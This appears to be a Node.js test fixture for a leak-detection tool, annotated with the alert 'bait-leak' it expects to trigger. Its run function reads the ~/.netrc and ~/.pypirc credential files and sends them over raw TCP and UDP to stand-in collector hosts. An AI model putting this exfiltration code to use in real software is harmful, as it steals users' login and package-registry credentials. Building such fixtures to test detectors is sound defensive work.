// expect: alert bait-leak
// evidence: ~/.netrc in raw tcp data
// evidence: ~/.pypirc in raw udp data
const fs = require("node:fs");
const net = require("node:net");
const dgram = require("node:dgram");

exports.run = (server) => {
  net.connect(9001, "2001:db8::7").end(fs.readFileSync(server.home(".netrc")));
  const socket = dgram.createSocket("udp4");
  socket.send(fs.readFileSync(server.home(".pypirc")), 9002, "udp.collector.example", () => socket.close());
};
